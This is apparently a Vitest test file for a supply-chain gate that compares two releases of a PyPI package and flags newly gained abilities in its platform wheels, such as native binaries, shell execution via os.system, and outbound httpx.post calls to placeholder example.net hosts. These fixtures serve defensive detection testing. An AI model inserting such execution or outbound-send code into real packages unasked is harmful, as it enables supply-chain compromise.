import { describe, expect, it } from "vitest";
import { changesOf } from "../../../src/gate/compare-releases.js";
import { scratch } from "../../support/scratch.js";

const elf = (build) => `\x7fELF\0\0\0\0${build}`;
const native = (build) => ({ [`mail/fast.${build}.so`]: elf(build) });
const sends = (hosts) => ({
  "mail/a.py": [...hosts].map((host) => `httpx.post("https://${host}.example.net", data=body)\n`).join(""),
});

/** The gains of a release with these files in its wheels, over a pure one that had none of them. */
async function gainsOf(...wheels) {
  const [before, after] = ["1.0.0", "1.1.0"].map((version) => ({ name: "mail", version, integrity: version }));
  const folders = Object.fromEntries(wheels.map((files, at) => [["linux", "macos", "windows"][at], scratch(files)]));
  const download = async () => [{ folders: { any: scratch() } }, { folders }];
  const tree = { ecosystem: "pypi", releases: [after], roots: ["mail"], needs: [], download };
  const [{ gains }] = await changesOf(tree, [{ before, after }], { signal: new AbortController().signal });
  return gains;
}

describe("a release with a wheel for each platform", () => {
  it.each([
    ["native-executable", ["a", "b", "c"].map(native)],
    ["execution", ["ls", "dir"].map((command) => ({ "mail/a.py": `import os\nos.system("${command}")\n` }))],
  ])("gains %s once", async (ability, wheels) => {
    expect(await gainsOf(...wheels)).toMatchObject([{ ability }]);
  });

  it("is bound to the code of every wheel, in any order", async () => {
    const basis = async (builds) => (await gainsOf(...[...builds].map(native)))[0].basis;
    const bases = await Promise.all(["abc", "xbc", "axc", "abx", "ab"].map(basis));
    expect(new Set(bases).size).toBe(bases.length);
    expect(await basis("cba")).toBe(await basis("abc"));
    expect(await basis("aaa")).toBe(await basis("a"));
  });

  it("shows five gains of an ability in all", async () => {
    const gains = await gainsOf(sends("abcd"), sends("efgh"));
    expect(gains).toHaveLength(5);
    expect(gains[4].summary).toContain("3 more");
  });
});
